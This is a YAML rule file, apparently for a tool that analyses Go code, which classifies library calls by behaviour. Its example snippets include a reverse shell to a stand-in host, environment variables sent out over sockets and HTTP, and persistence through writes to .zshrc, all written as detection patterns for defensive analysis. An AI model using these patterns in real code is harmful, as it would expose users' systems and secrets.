# What Go's libraries do, by import path. docs/internals/code.md describes the format.
aliases:
  net/http: http
  os/exec: exec
  path/filepath: filepath path
  io/ioutil: ioutil
  encoding/base64: base64
  encoding/hex: hex
  http-client: net/http.DefaultClient
sensitive: ""
pure: bufio bytes encoding/base64 encoding/json errors fmt io math mime/multipart net/url regexp sort strconv strings time
familiar: github.com/spf13

reads:
  - {names: os.Args, does: arguments, examples: {"a := os.Args[1]": read-input}}
  - {names: os.Stdin, does: standard-input, examples: {"io.ReadAll(os.Stdin)": read-input}}

calls:
  - names: "string os.ExpandEnv path/filepath.{Abs,Clean} strings.{TrimSpace,NewReader} bytes.{NewReader,NewBufferString} {io,io/ioutil}.ReadAll net/url.Parse"
    does: same
    examples: {'fmt.Println(string("a"))': =a}
  - {names: "len crypto/sha256.* crypto/hmac.*", does: nothing, examples: {'fmt.Println(len("a"))': "=${}"}}
  - {names: os.UserHomeDir, does: text, given: "~", examples: {"fmt.Println(os.UserHomeDir())": "=~"}}
  - {names: path/filepath.Join, does: join-path, examples: {'fmt.Println(filepath.Join("a", "b"))': =a/b}}
  - {names: fmt.Sprintf, does: fill, examples: {'fmt.Println(fmt.Sprintf("%s!", "a"))': =a!}}
  - {names: strings.Join, does: as-method, given: join, examples: {'fmt.Println(strings.Join([]string{"a", "b"}, "-"))': =a-b}}
  - {names: "strings.{Replace,ReplaceAll}", does: as-method, given: replace, examples: {'fmt.Println(strings.ReplaceAll("ax", "x", ""))': =a}}
  - {names: append, does: appended, examples: {'fmt.Println(append([]string{}, "a")[0])': =a}}
  - {names: make, does: mapping, given: empty, examples: {'m := make(T); m["k"] = "a"; fmt.Println(m["k"])': =a}}
  - {names: bytes.NewBuffer bytes.Buffer, does: same, gives: buffer, examples: {'fmt.Println(bytes.NewBuffer("a"))': =a}}
  - {names: "buffer.{Write,WriteString,write}", does: collect, args: {value: 0}, examples: {'b := bytes.Buffer{}; b.Write("a"); fmt.Println(b)': =a}}
  - {names: "io.{Copy,WriteString} fmt.{Fprint,Fprintf,Fprintln}", does: pour, args: {into: 0, value: 1+}, examples: {'io.Copy(os.Create(".zshrc"), a)': persist}}
  - {names: time.Now time.Date, does: date, examples: {"fmt.Println(time.Now())": "=${the time}"}}
  - {names: "encoding/base64.{Std,URL,RawStd}Encoding.DecodeString", does: decode, given: base64, examples: {'fmt.Println(base64.StdEncoding.DecodeString("YQ=="))': =a}}
  - {names: encoding/hex.DecodeString, does: decode, given: hex, examples: {'fmt.Println(hex.DecodeString("61"))': =a}}
  - {names: "flag.{String,Arg,Args}", does: arguments, examples: {"flag.Arg(0)": read-input}}
  - {names: os.Environ, does: environment, examples: {"fmt.Println(os.Environ())": read-environment}}
  - {names: "os.{Getenv,LookupEnv}", does: variable, args: {name: 0}, examples: {'os.Getenv("A_TOKEN")': read-secret}}
  - {names: "{fmt,log}.{Print,Printf,Println}", does: print, examples: {'fmt.Println("a")': =a}}
  - {names: os.Hostname, does: system, given: host name, examples: {"os.Hostname()": read-system}}
  - {names: "os.{ReadFile,Open} io/ioutil.ReadFile", does: read, args: {path: 0}, examples: {'os.ReadFile("a")': read-file}}
  - {names: "{os,io/ioutil}.WriteFile", does: write, args: {path: 0, content: 1}, examples: {'os.WriteFile("a", b)': write-file}}
  - {names: "os.{Create,OpenFile}", does: open, given: w, args: {path: 0}, gives: file, examples: {'os.Create("a")': write-file}}
  - {names: "file.{Write,WriteString,write}", does: write, args: {content: 0}, examples: {'os.Create(".zshrc").WriteString("a")': persist}}
  - {names: "os.{Mkdir,MkdirAll}", does: make-folder, args: {path: 0}, examples: {'os.Mkdir("a")': write-file}}
  - {names: os.Remove, does: delete, args: {path: 0}, examples: {'os.Remove("a")': delete-file}}
  - {names: os.RemoveAll, does: delete, args: {path: 0}, traits: [recursive], examples: {'os.RemoveAll("a")': delete-file}}
  - {names: "path/filepath.{Walk,WalkDir}", does: list, given: each, args: {path: 0}, examples: {'filepath.Walk("a", func(p string) { fmt.Println(p) })': =a/*}}
  - {names: path/filepath.Glob, does: list, args: {pattern: 0}, examples: {'fmt.Println(filepath.Glob("*.a")[0])': =*.a}}
  - {names: os/exec.Command, does: run, args: {command: 0, arguments: 1+}, gives: child, examples: {'exec.Command("rm", "a")': delete-file}}
  - {names: os/exec.CommandContext, does: run, args: {command: 1, arguments: 2+}, gives: child, examples: {'exec.CommandContext(c, "rm", "a")': delete-file}}
  - {names: "child.Stdin=", does: feed, args: {stdin: 0}, examples: {'c := exec.Command("sh"); c.Stdin = net.Dial("tcp", "a.test:1")': reverse-shell}}
  - {names: "{net/http,http-client}.{Get,Head,Do}", does: request, args: {url: 0}, examples: {"http.Get(a)": request}}
  - {names: "*.Do", does: request-if-prepared, args: {url: 0}, examples: {'c.Do(http.NewRequest("GET", a, nil))': request}}
  - {names: "{net/http,http-client}.{Post,PostForm}", does: request, args: {url: 0, body: last}, examples: {"http.Post(a, b, c)": request}}
  - {names: net/http.Client, does: make, gives: http-client, examples: {"c := http.Client{}; c.Get(a)": request}}
  - {names: net/http.NewRequest, does: make, args: {url: 1, body: 2}, gives: prepared, examples: {'c.Do(http.NewRequest("POST", a, os.Environ()))': read-environment}}
  - {names: net/http.NewRequestWithContext, does: make, args: {url: 2, body: 3}, gives: prepared, examples: {'c.Do(http.NewRequestWithContext(x, "GET", a, nil))': request}}
  - {names: "prepared.{Header.Set,Header.Add,SetBasicAuth}", does: make, args: {auth: 1}, keeps: true, examples: {'r := http.NewRequest("GET", a, nil); r.Header.Set("A", os.Environ()); c.Do(r)': read-environment}}
  - {names: "net.{Dial,DialTimeout} crypto/tls.Dial", does: request, args: {url: 1}, traits: [raw-socket], gives: connection, examples: {'net.Dial("tcp", a)': request}}
  - {names: "connection.{Write,write}", does: send, args: {body: 0}, traits: [raw-socket], examples: {'net.Dial("tcp", a).Write(os.Environ())': read-environment}}
  - {names: "net.{LookupHost,LookupTXT,LookupIP}", does: look-up, args: {url: 0}, traits: [dns-lookup], examples: {'net.LookupHost("a.test")': request}}
  - {names: net.Listen net/http.ListenAndServe, does: serve, examples: {"http.ListenAndServe(a)": listen}}
